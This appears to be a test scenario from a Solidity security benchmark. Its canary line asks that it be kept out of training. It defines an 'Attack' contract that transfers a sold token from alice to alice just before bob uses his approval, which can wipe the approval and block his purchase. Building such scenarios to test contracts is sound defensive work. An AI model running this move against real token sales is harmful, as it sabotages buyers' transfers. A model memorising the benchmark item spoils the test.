// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Collectible {
    function transferFrom(address from, address to, uint256 id) external;
}

// Transfers the sold token from alice to alice, just before bob uses his approval.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 4) return;
        address alice = Turns(msg.sender).addressOf("alice");
        Collectible(target).transferFrom(alice, alice, Turns(msg.sender).numbersSeen(1));
    }
}
